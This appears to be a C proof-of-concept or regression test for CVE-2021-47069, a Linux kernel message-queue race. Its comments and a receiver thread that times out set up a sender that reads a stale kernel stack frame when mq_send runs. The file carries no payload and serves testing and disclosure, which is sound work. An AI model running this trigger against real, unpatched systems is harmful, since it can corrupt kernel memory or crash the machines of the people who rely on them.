// SPDX-License-Identifier: GPL-2.0-or-later
// CVE-2021-47069. Under the queue's spinlock, a sender hands its message to a receiver and then
// reads the receiver's stack. The receiver has timed out meanwhile, and is in another call.
#include <err.h>
#include <fcntl.h>
#include <mqueue.h>
#include <poll.h>
#include <pthread.h>
#include <time.h>
#include <unistd.h>

static mqd_t queue;

static void *receive(void *unused)
{
	struct timespec deadline;
	char message[8];

	clock_gettime(CLOCK_REALTIME, &deadline);
	deadline.tv_sec++;
	mq_timedreceive(queue, message, sizeof(message), NULL, &deadline);
	poll(NULL, 0, 3000); // its large frame stays over the old one
	return NULL;
}

int main(void)
{
	pthread_t thread;

	queue = mq_open("/queue", O_RDWR | O_CREAT, 0600,
			&(struct mq_attr){ .mq_maxmsg = 1, .mq_msgsize = 8 });
	if (queue < 0 || mq_unlink("/queue"))
		err(2, "mq_open");
	if (pthread_create(&thread, NULL, receive, NULL))
		errx(2, "pthread_create");
	usleep(5000);
	if (mq_send(queue, "x", 1, 0))
		err(2, "mq_send");
	pthread_join(thread, NULL);
	return 0;
}
